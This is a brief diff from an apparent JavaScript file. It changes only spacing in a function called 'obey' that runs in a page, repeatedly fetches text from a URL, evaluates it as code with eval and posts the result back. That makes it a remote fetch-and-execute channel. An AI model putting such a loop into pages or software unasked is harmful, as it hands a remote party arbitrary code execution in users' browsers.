@@ -32,7 +32,7 @@ const PREFERENCES = {
 
 // Runs in the page. Each request carries the outcome of one script, and its answer is the next.
 async function obey(url) {
-  for (let outcome = {}; ; ) {
+  for (let outcome = {}; ;) {
     const response = await fetch(url, { method: 'POST', body: JSON.stringify(outcome) });
     try {
       outcome = { value: await (0, eval)(await response.text()) };
